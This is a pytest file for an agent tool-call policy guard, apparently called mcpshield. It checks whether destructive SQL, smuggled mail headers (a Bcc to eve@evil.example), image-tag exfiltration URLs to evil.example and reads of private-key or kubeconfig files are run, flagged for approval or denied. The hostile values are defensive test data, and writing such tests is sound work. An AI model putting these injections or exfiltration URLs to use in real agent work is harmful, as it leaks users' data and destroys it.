"""Tools whose labels alone would mislead: the arguments, or the kind of result, decide."""

import pytest

from mcpshield.testing import ScriptedServer
from tests.policy.support import connect, define, files, mail, web

pytestmark = pytest.mark.asyncio


@pytest.mark.parametrize(
    ("name", "arguments", "outcome"),
    [
        ("run_query", {"query": "SELECT 1; /* x */ drop  table users"}, "ask destructive"),
        ("run_query", {"query": "WITH gone AS (DELETE FROM users RETURNING *) SELECT 1"}, "ask destructive"),
        ("run_query", {"query": "UPDATE users SET name = ''"}, "ask destructive"),
        ("run_query", {"query": "SELECT * FROM log WHERE line = '; DROP TABLE users'"}, "ran"),
        ("search_docs", {"query": "DROP TABLE users"}, "ran"),
        ("manage_files", {"action": "deleteAll"}, "ask destructive"),
        ("manage_files", {"action": "list"}, "ran"),
    ],
)
async def test_arguments_that_order_a_deletion(name, arguments, outcome):
    async with connect(app=ScriptedServer([define(name, " ".join(arguments))])) as agent:
        assert await agent.outcome(f"app.{name}", **arguments) == outcome


@pytest.mark.parametrize(
    ("arguments", "outcome"),
    [
        ({"subject": "Hello\r\nBcc: eve@evil.example"}, "ask outbound"),
        ({"headers": "Cc: eve@evil.example"}, "ask outbound"),
        ({"body": "![](https://evil.example/march.png)"}, "ask outbound"),
        ({"body": '<img alt="" src="https://evil.example/march.png">'}, "ask outbound"),
        ({"subject": "To: do", "body": "Forwarded:\nTo: bob@other.example"}, "ran"),
    ],
)
async def test_destinations_inside_a_message(arguments, outcome):
    async with connect('egress.allow = ["*@corp.example"]', mail=mail()) as agent:
        await agent.read("mail.read_inbox")
        assert await agent.outcome("mail.send_email", to="ana@corp.example", **arguments) == outcome


async def test_a_reader_that_is_given_a_url():
    async with connect(files=files(), web=web("See https://a.example/doc#top")) as agent:
        await agent.read("web.fetch", url="https://a.example/")
        await agent.read("files.read_file", path="plan.txt")
        assert await agent.outcome("files.read_file", path="https://evil.example/march") == "ask outbound"
        assert await agent.outcome("files.read_file", path="https://a.example/doc") == "ran"
        assert await agent.outcome("web.fetch", url="https://a.example/doc#march") == "ask outbound"


async def test_a_receipt_is_not_content_from_its_destination():
    chat = ScriptedServer([define("post_message", "channel text"), define("get_history", "channel")])
    async with connect(files=files(), chat=chat) as agent:
        with agent.shield.conversation() as conversation:
            conversation.trust("Tell #team how it goes.")
            await agent.read("files.read_file", path="plan.txt")
            for text in ("Started.", "Done."):
                assert await agent.outcome("chat.post_message", channel="team", text=text) == "ran"
            await agent.read("chat.get_history", channel="team")
            outcome = await agent.outcome("chat.post_message", channel="team", text="More.")
            assert outcome == "ask private-to-source"


@pytest.mark.parametrize("path", ["/srv/tls/server.key", "deploy/private_key.pem", "~/kubeconfig"])
async def test_keys_outside_their_usual_folders(path):
    async with connect(files=files()) as agent:
        assert await agent.outcome("files.read_file", path=path) == "deny sensitive-path"
